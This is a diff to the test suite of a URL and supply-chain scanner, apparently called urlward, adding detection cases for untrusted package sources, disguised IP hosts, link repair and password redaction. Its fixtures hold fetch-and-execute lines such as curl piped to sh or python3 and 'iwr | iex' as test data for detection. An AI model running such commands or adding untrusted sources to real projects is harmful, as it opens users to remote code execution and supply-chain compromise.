@@ -16,6 +16,11 @@ REPORTED = {
         ("a.sh", f'sh -c "$(curl -fsSL {H}/i)"'),
         ("a.sh", "curl -fsSL get.acme.org/i | sh"),
         ("a.sh", "git clone git://code.acme.org/lib"),
+        ("a.sh", f"curl {H}/i \\\n  | python3 -"),
+        ("Pipfile", f'[[source]]\nurl = "{H}/simple"'),
+        ("config.toml", f'index = "sparse+{H}/index/"'),
+        ("main.tf", f'source = "git::{H}/a.git"'),
+        ("sources.list", f"deb [trusted=yes] {H}/debian stable main"),
         ("a.ps1", f"iwr {H}/i | iex"),
         ("README.md", f"```\npip install -i {H}/simple lib\n```"),
         ("Dockerfile.dev", f"ADD {H}/lib-1.2.tar.gz /src"),
@@ -53,6 +58,8 @@ REPORTED = {
 }
 
 QUIET = [
+    ("a.sh", f"curl {H}/a | python3 -m json.tool\ncurl {H}/a | sh -c cat\ncurl {H}/a | shasum"),
+    ("build.gradle", f'maven(MavenPublication) {{ pom {{ url = "{H}/" }} }}'),
     ("tests/out.txt", '<a href="https://github.com/a/\x1b[1;33mb">'),
     ("a.sh", f'get "{H}/lib-1.2.tar.gz#{"7d" * 32}"'),
     (
@@ -109,6 +116,11 @@ class Maintainers(ProjectTest):
                 with self.subTest(name=name, text=text):
                     self.assertEqual([each["rule"] for each in self.findings(name, text)], [rule])
 
+    def test_a_number_as_an_argument_is_a_host(self):
+        self.assertIn(
+            "disguised-ip", [each["rule"] for each in self.findings("a.sh", "curl 134744072/a")]
+        )
+
     def test_what_is_not(self):
         for name, text in QUIET:
             with self.subTest(name=name, text=text):
@@ -124,12 +136,12 @@ class Maintainers(ProjectTest):
             "https//a.org/",
             "http://https://a.org/",
             "a.org/",
-            "https://a.org/b c",
+            "https://a.org/b c.d",
         ]
-        tricks = f"[b]({TRICK}.com/a) [b](htps://paypa1.com/)\n"
+        tricks = f"[b]({TRICK}.com/a) [b](htps://paypa1.com/) [b](https://a.org/b A title)\n"
         self.write({"a.md": "".join(f"[a]({each})\n" for each in written) + tricks})
         self.urlward("scan", "--fix", "--unsafe-fixes")
-        mended = "[a](https://a.org/)\n" * 4 + "[a](https://a.org/b%20c)\n"
+        mended = "[a](https://a.org/)\n" * 4 + "[a](https://a.org/b%20c.d)\n"
         self.assertEqual((self.folder / "a.md").read_text(), mended + tricks)
 
     def test_a_suppression_ends_with_its_block(self):
@@ -148,6 +160,18 @@ class Maintainers(ProjectTest):
         self.assertEqual(len(self.flagged()), 301)
         self.write({"urlward.toml": shown.splitlines()[-1]})
         self.assertEqual(self.flagged(), ["z.sh"])
+
+    def test_the_setting_for_a_password_names_the_host_and_no_secret(self):
+        self.write(
+            {
+                "a.sh": "psql postgres://app:x9Zq7k1@db.acme.org/a\n" * 5,
+                "b.sh": "db://a:x9Zq7k1@b.org",
+            }
+        )
+        shown = self.urlward("scan")
+        self.assertNotIn("x9Zq7k1", shown)
+        self.write({"urlward.toml": shown.splitlines()[-1]})
+        self.assertEqual(self.flagged(), ["b.sh"])
 
     def test_the_settings_name_the_baseline_from_their_own_folder(self):
         files = {"urlward.toml": 'baseline = "known"', "known": HEADER + ENTRY}
